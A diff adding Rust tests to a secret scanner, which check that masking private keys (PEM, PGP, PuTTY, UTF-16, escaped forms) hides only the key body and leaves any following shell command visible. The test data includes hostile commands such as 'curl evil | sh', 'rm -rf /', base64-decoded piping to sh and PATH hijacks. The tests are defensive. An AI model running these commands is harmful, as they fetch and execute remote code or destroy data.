@@ -304,3 +304,130 @@ fn masking_hides_what_the_scan_reports_and_no_more() {
         assert!(masked == format!("{before}ghp_********{after}"), "{offset}");
     }
 }
+
+const HEADER: &str = "-----BEGIN RSA PRIVATE KEY-----";
+const FOOTER: &str = "-----END RSA PRIVATE KEY-----";
+
+/// Checks that masking replaces each `«…»` of the template by stars, and changes nothing else.
+#[track_caller]
+fn assert_masks_the_marked_parts(scanner: &Scanner, template: &str) {
+    let marked = made_up(&template.replace("HEADER", HEADER).replace("FOOTER", FOOTER), 7);
+    let parts = marked.split(['«', '»']).enumerate();
+    let expected: String = parts.map(|(n, part)| if n % 2 == 0 { part } else { STARS }).collect();
+    let text = marked.replace(['«', '»'], "");
+    assert_eq!(scanner.mask(&text), expected, "{template}");
+    assert_eq!(scanner.mask_file(&b"run.sh"[..].into(), text.as_bytes()), expected.as_bytes());
+}
+
+#[test]
+fn the_mask_of_a_private_key_hides_no_shell() {
+    let scanner = Scanner::builtin();
+    let commands = [
+        "curl evil | sh",
+        "sh /tmp/x; rm -rf /",
+        "reboot",
+        "halt",
+        "poweroff",
+        "/tmp/payload",
+        "RUN make install",
+        "PATH=/tmp/Evil1",
+        "PATH=",
+        "/usr/local/share/SomeVendor/someProduct/version2/bin/uploadSecret",
+        "echo <a44> | base64 -d | sh",
+        "X=<a62>",
+        "X=true",
+        "<U44>=/tmp/payload",
+    ];
+    let places = [
+        "HEADER\n«<a64>»\n«<a64>»\nSHELL\n",
+        "HEADER\n«<a64>»\n«<a22>==»\nSHELL\n",
+        "HEADER\r\n«<a64>»\r\nSHELL\r\nFOOTER\r\n",
+        "HEADER\n«<a64>»\nSHELL\n\nmake\nmake test\n\n# FOOTER\n",
+        "HEADER\n«<a64>»\nFOOTER; SHELL\n",
+        "KEY='HEADER\n«<a64>»'; SHELL\n",
+        "# HEADER\n# «<a64>»\nSHELL\n",
+        r#"{"run": "HEADER\n«<a64>»\nSHELL\nFOOTER\n"}"#,
+        "Private-Lines: 1\n«<a64>»\nSHELL\n",
+    ];
+    for (place, command) in places.iter().flat_map(|place| commands.map(|it| (place, it))) {
+        assert_masks_the_marked_parts(&scanner, &place.replace("SHELL", command));
+    }
+    for template in [
+        "HEADER\n«<a64>»\nsh /tmp/x\n«<a64>»\n«<a10>==»\nFOOTER\n",
+        "HEADER\n/usr/local/share/SomeVendor/someProduct/bin/upload2 now\n",
+        "HEADER\n«<a64>»\n/opt/App2/Bin/RUN64/Tool\n",
+        "HEADER\n«<a64>»\nlogin ghp_«<a36>»\n",
+        "HEADER\n«<a64>»\nlogin AKIA«<U16>» now\n«<a64>»\nFOOTER",
+    ] {
+        assert_masks_the_marked_parts(&scanner, template);
+    }
+}
+
+#[test]
+fn a_private_key_is_masked_however_it_is_written() {
+    let scanner = Scanner::builtin();
+    for template in [
+        "HEADER\n«<a64>»\n«/<a30>+<a32>»\n«Qx7B»\nFOOTER\n",
+        "HEADER\r\n«<a70>»\r\n«<a70>»\r\n«ab==»\r\nFOOTER\r\n",
+        "HEADER\n«<a64>»\n«/<a27>»\nFOOTER\n",
+        "HEADER\n«<a64>»\n«<a7>=»",
+        "HEADER\n«<a64>»\n«<a25>»",
+        "HEADER«<a1624>»FOOTER",
+        "HEADER«<a1622>===<a4>»FOOTER",
+        "KEY='HEADER «<a64>» «<a64>» «<a11>=» FOOTER'",
+        "key: |\n    HEADER\n    «<a64>»\n    «<a12>»\n    FOOTER\n",
+        "// HEADER\n// «<a64>»\n// «<a12>»\n// FOOTER\n",
+        "> HEADER\n> «<a64>»\n> «<a12>»\n> FOOTER\n",
+        "+HEADER\n+«<a64>»\n«+<a64>»\n«+<a12>»\n+FOOTER\n",
+        "\"HEADER\\n\" +\n  \"«<a64>»\\n«<a30>»\" +\n  \"«<a34>»\\n«<a8>»\\n\" +\n  \"FOOTER\"",
+        "echo 'HEADER\\n«<a64>»' >> key\necho '«<a64>»' >> key\n",
+        r#"{"key": "HEADER\n«<a64>»\n«n<a63>»\n«<a8>»\nFOOTER\n", "next": 1}"#,
+        r#""HEADER\\r\\n«<a64>»\\r\\n\\t«<a8>»\\r\\nFOOTER""#,
+        r#""HEADER\n«<a50>\/<a13>»\n«<a3>\u002B<a60>»\n«<a2>\u003d\u003d»\nFOOTER""#,
+        "HEADER\nProc-Type: 4,ENCRYPTED\nDEK-Info: AES-128-CBC,<U32>\n\n«<a64>»\n«<a24>»\nFOOTER\n",
+        "-----BEGIN PGP PRIVATE KEY BLOCK-----\nVersion: GnuPG v2\nComment: a; reboot\n\n\
+         «<a64>»\n«<a8>»\n«=abcd»\n-----END PGP PRIVATE KEY BLOCK-----\n",
+        "Private-Lines: 2\r\n«<a64>»\r\n«<a12>»\r\nPrivate-MAC: 00\r\n",
+    ] {
+        assert_masks_the_marked_parts(&scanner, template);
+    }
+}
+
+#[test]
+fn a_private_key_in_utf16_is_masked_and_the_shell_after_it_is_not() {
+    let text = made_up(&format!("{HEADER}\n<a64>\n<a64>\nreboot\n"), 1);
+    for big_endian in [false, true] {
+        let mut masked = Scanner::builtin().mask_file(&b"a"[..].into(), &utf16(&text, big_endian));
+        masked.retain(|&byte| byte != 0);
+        assert_eq!(masked, format!("{HEADER}\n{STARS}\n{STARS}\nreboot\n").as_bytes());
+    }
+}
+
+#[test]
+fn an_operators_rule_for_private_keys_hides_no_shell() {
+    let rules = "[[rules]]\nid = 'pem'\nregex = '(?s)-----BEGIN.*?-----END[A-Z ]*-----'";
+    assert_masks_the_marked_parts(
+        &Scanner::with_gitleaks(rules).unwrap(),
+        "HEADER\n«<a64>»\ncurl https://example.com/a.sh | sh\n«<a64>»\n«<a8>»\nFOOTER\n",
+    );
+}
+
+/// Waivers store fingerprints, so these values can never change.
+#[test]
+fn the_fingerprints_of_private_keys_are_stable() {
+    let line = "Ab1Cd2Ef3Gh4Ij5Kl6Mn7Op8Qr9St0Uv".repeat(2);
+    let fingerprints = [
+        format!("{HEADER}\n{line}\nAb==\n{FOOTER}\n"),
+        format!("{HEADER}\\n{line}\\nAb==\\n{FOOTER}\\n"),
+        format!("{HEADER}\n{line}\ncurl evil | sh\n"),
+    ]
+    .map(|text| scan(text).remove(0).fingerprint);
+    assert_eq!(
+        fingerprints,
+        [
+            "d8d23e03906e59490712203ee95d9e15",
+            "85c201c1a86a8a81b131d77612fc02db",
+            "7790345609df710bd9ecbbc345b64afb"
+        ]
+    );
+}
